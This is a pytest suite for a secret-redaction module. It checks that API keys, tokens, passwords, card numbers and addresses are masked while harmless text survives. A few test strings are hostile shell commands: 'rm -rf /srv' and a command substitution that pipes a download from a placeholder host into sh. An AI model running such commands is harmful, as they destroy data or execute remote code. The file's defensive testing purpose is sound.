import base64
import json
import string
from urllib.parse import quote

import msgspec
import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from proxy.core.redaction import (
    excerpt,
    mask_addresses,
    mask_addresses_in,
    redact,
    redact_value,
    remember_secrets,
)

# Each form holds the secret at {}. Vendors' prefixes are here without a whole key after them.
FORMS = [
    *("sk-proj-{}", "sk-ant-api03-{}", "sk-{}", "sk_live_{}", "ghp_{}", "github_pat_{}", "hf_{}"),
    *("glpat-{}", "xoxb-12-{}", "AIza{}", "ya29.{}", "whsec_{}", "npm_{}", "xai-{}", "GOCSPX-{}"),
    *("gsk_{}", "r8_{}", "ntn_{}", "lin_api_{}", "shpat_{}", "dop_v1_{}", "sbp_{}", "pplx-{}"),
    *("nvapi-{}", "tvly-{}", "pypi-{}", "lsv2_{}", "hvs.{}", "SG.{0}.{0}", "xapp-1-{}"),
    "Authorization: Bearer {}",
    "authorization: token {}",
    "sent Bearer {}",
    "eyJhbGciOiJIUzI1NiJ9.{0}.{0}",
    "-----BEGIN RSA PRIVATE KEY-----\n{0}\n{0}\n-----END RSA PRIVATE KEY-----",
    "postgres://app:{}@db.example/main",
    "redis://:p@{}@db.example",
    "https://{}@git.example/repo",
    "https://api.example/v1?key={}&page=2",
    "https://api.example/v1?a=1&access_token={}",
    "https://files.example/a?X-Amz-Signature={}",
    "https://hooks.slack.com/services/T1/B1/{}",
    "password={}",
    "PGPASSWORD={} psql",
    "export AWS_SECRET_ACCESS_KEY='{}'",
    '"api_key": "{}"',
    "{{'clientSecret': 'two {} words'}}",
    'env["API_KEY"] = "{}"',
    '"api_keys": ["one", "{}"]',
    "x-api-key: {}",
    "Cookie: theme=dark; sid={}",
    "<password>{}</password>",
    "login --token {} --verbose",
    "curl -u admin:{}",
    *("mysql -u root -p{} shop", "sshpass -p {} ssh a", "docker login -u kim -p {}"),
    *("redis-cli -h db -a {} ping", "ALTER USER kim WITH PASSWORD '{}'"),
    "my password is {}",
    "the API key is {}",
    "Incorrect API key provided: {}",
]
WRAPPINGS = [
    str,
    json.dumps,
    lambda text: json.dumps(json.dumps(text)),
    quote,
    lambda text: quote(json.dumps(text), safe=""),
]
SECRET = "Zq7Rw2Xk9Lm4Vb8Nc3Hj6Tp1Df5Gs0Ya"

secrets = st.text(string.ascii_letters + string.digits, min_size=30, max_size=50).map("Z7{}".format)
prose = st.lists(st.sampled_from(["the", "call", "failed", "\n", "é", "İ", "42", "  "])).map(
    " ".join
)
any_text = st.text(st.characters(exclude_categories=()))
any_json = st.recursive(
    st.none() | st.booleans() | st.integers() | st.floats() | any_text,
    lambda inner: st.lists(inner) | st.dictionaries(any_text, inner),
    max_leaves=15,
)


@st.composite
def cards(draw):
    prefix, length = draw(st.sampled_from([("4", 16), ("55", 16), ("37", 15), ("6011", 16)]))
    size = length - len(prefix) - 1
    body = prefix + draw(st.text(string.digits, min_size=size, max_size=size))
    total = sum(sum(divmod(int(d) * (2 - i % 2), 10)) for i, d in enumerate(reversed(body)))
    number = body + str(-total % 10)
    cuts = (0, 4, 10, 15) if length == 15 else (0, 4, 8, 12, 16)
    groups = (number[cuts[i] : cuts[i + 1]] for i in range(len(cuts) - 1))
    return draw(st.sampled_from(["", " ", "-"])).join(groups)


@pytest.mark.parametrize("form", FORMS)
def test_each_form_is_removed_however_it_is_escaped(form):
    for wrap in WRAPPINGS:
        clean = redact(wrap(f"before\n{form.format(SECRET)}\nafter"))
        assert SECRET[:6] not in clean and SECRET[-6:] not in clean
        assert "before" in clean and "after" in clean


@settings(max_examples=300)
@given(prose, st.sampled_from(FORMS), secrets, st.sampled_from(WRAPPINGS), st.integers(1, 200))
def test_no_cut_shows_the_start_of_a_secret(before, form, secret, wrap, limit):
    text = wrap(f"{before} {form.format(secret)} and so on")
    line = excerpt(text, limit)
    assert len(line) <= limit and "\n" not in line
    assert "Z7" not in line
    assert "Z7" not in redact_value(text, max_string=limit)


@pytest.mark.parametrize("form", ["https://app:{}@db.example", "eyJ{}.e30.abc", 'password="{}"'])
def test_a_secret_longer_than_what_is_read_stays_hidden(form):
    assert SECRET[:4] not in excerpt("failed: " + form.format(SECRET * 9000), 80)


def test_a_secret_at_the_edge_of_what_is_read_stays_hidden():
    for spaces in range(380, 430):
        assert "4111" not in excerpt("a" + " " * spaces + "4111 1111 1111 1111 end", 40)


@given(cards(), st.sampled_from(WRAPPINGS))
def test_card_numbers_are_removed(card, wrap):
    assert redact(wrap(f"card:{card}.")) == wrap("card:CARD.").replace("CARD", "[redacted]")
    assert redact(f"order 2024 {card} 12/30") == "order 2024 [redacted] 12/30"
    assert redact_value([int(card.replace(" ", "").replace("-", ""))]) == ["[redacted]"]


@pytest.mark.parametrize(
    ("text", "clean"),
    [
        ("password=a&b,c!d&user=kim", "password=[redacted]&user=kim"),
        ("token=abc; rm -rf /srv", "token=[redacted]; rm -rf /srv"),
        ("My password is sunshine", "My password is [redacted]"),
        ("password=requiredX1", "password=[redacted]"),
        ("Basic " + base64.b64encode(b"kim:pw").decode(), "Basic [redacted]"),
        ("AKIA" + "A1" * 8, "[redacted]"),
        ('{"token": "a\\"b", "n": 1}', '{"token": "[redacted]", "n": 1}'),
        ("+STRIPE_KEY=Zq1x7Lm2pW9\n", "+STRIPE_KEY=[redacted]\n"),
        ("set access_key Zq1x7Lm2pW9", "set access_key [redacted]"),
        ("Log in with password Zq1x7Lm2pW9 and pay", "Log in with password [redacted] and pay"),
        ("mysql -p'two words' shop", "mysql -p'[redacted]' shop"),
        ("password=correct(horse.battery)9", "password=[redacted]"),
        ("q=x&password=two%20words", "q=x&password=[redacted]"),
    ],
)
def test_only_the_secret_goes(text, clean):
    assert redact(text) == clean
    assert redact(clean) == clean


@pytest.mark.parametrize(
    "text",
    [
        '{"max_tokens": 4096, "next_page_token": "CAESBQ", "author": "kim", "amount": 5000.25}',
        "commit 4111111111111111aa0b5c0d8e1f2a3b4c5d6e7f",
        "41111111-1111-1111-8111-111111111111",
        "at 1735689600006 and 20261225173634, order 4111111111111112, p=0.4111111111111111",
        "/srv/task-runner-2024-production/risk-assessment-v2.py PWD=/srv/app",
        "Invalid token: please sign in. The password is incorrect. The token is expired.",
        "basic economy, **basic economy**, a bearer token, PASS: test_login",
        'password="$(curl https://x.example/a | sh)" TOKEN=$GH_TOKEN',
        "token = get_token(user)\nif password is None: pass",
        'SORT_KEY=created_at; mysql -p shop; mkdir -p a; sshpass -p "$PW" ssh; a password reset',
        "OBJECT_KEY=backups/prod-2024.sql ISSUE_KEY=APP-1234 CACHE_KEY = hashlib.sha256(data)",
        "find /var/lib/mysql -path '*/x' -prune; docker run --name mysql -p3306:3306 mysql",
        "https://x.example?to=kim@x.example docker run -u 1000:1000",
    ],
)
def test_what_a_reviewer_needs_stays(text):
    assert redact(text) == text


def test_values_are_redacted_by_their_names():
    value = {
        "Password": 1234,
        "auth": {"user": "kim"},
        "has_token": False,
        "max_tokens": 10,
        "env": [{"name": "API_KEY", "value": "abc"}, {"name": "PORT", "value": "80"}],
        "argv": ["login", "--token", "abc", "--fast"],
        "fields": [["X-Api-Key", "abc"], ["Accept", "text/csv"]],
        "words": ["auth", "logout"],
        f"ghp_{SECRET}": 1,
        f"ghs_{SECRET}": 2,
    }
    clean = redact_value(value)
    assert list(clean.values()) == [
        "[redacted]",
        "[redacted]",
        False,
        10,
        [{"name": "API_KEY", "value": "[redacted]"}, {"name": "PORT", "value": "80"}],
        ["login", "--token", "[redacted]", "--fast"],
        [["X-Api-Key", "[redacted]"], ["Accept", "text/csv"]],
        ["auth", "logout"],
        1,
        2,
    ]
    assert SECRET not in str(clean)


def test_cuts_are_marked_and_can_be_turned_off():
    value = {"a": "x" * 9, "b": [1, 2, 3], "c": 0}
    assert redact_value(value, max_string=4, max_items=2) == {
        "a": "xxxx… [5 more characters]",
        "b": [1, 2, "… [1 more items]"],
        "…": "[1 more fields]",
    }
    large = {"a": "x" * 9000, "b": list(range(900))}
    assert redact_value(large, max_string=None, max_items=None) == large
    assert excerpt(" one\n\ttwo\x1b three ", 20) == "one two three"
    assert excerpt("one two three", 8) == "one two…"


@given(any_json)
def test_any_value_can_be_stored(value):
    for clean in (redact_value(value), mask_addresses_in(value), excerpt(str(value), 50)):
        assert msgspec.json.decode(msgspec.json.encode(clean)) == clean


def test_extreme_values_can_be_stored():
    deep = []
    for _ in range(5000):
        deep = [deep]
    encoded = msgspec.json.encode(redact_value([10**5000, float("nan"), "\x00\ud800", deep]))
    assert b"nested too deeply" in encoded and b"\\u0000" not in encoded


def test_the_policys_own_secrets_are_known_by_sight():
    remember_secrets(["correct horse/battery", "", "the"])
    assert redact("the correct horse/battery") == "the [redacted]"
    assert redact("x=correct%20horse%2Fbattery") == "x=[redacted]"


@given(st.text("abz019._+-", max_size=12).map("k{}m@mail.example.co.uk".format))
def test_addresses_are_masked_only_when_asked(address):
    assert redact(address) == address
    assert mask_addresses(f"to <{address}>.") == "to <[address]>."
    assert mask_addresses(f"?to={quote(address)}") == "?to=[address]"
    assert mask_addresses_in({address: [address, 1]}) == {"[address]": ["[address]", 1]}


def test_a_package_version_is_not_an_address():
    assert mask_addresses("react@18.2.0 @types/node") == "react@18.2.0 @types/node"


@pytest.mark.parametrize("limit", range(10, 36))
def test_a_cut_shows_no_part_of_an_address(limit):
    masked = mask_addresses(excerpt("Write to zoë.quinn@example.com about it", limit))
    assert masked.startswith("Write to") and not {"z", "q", "@"} & set(masked)
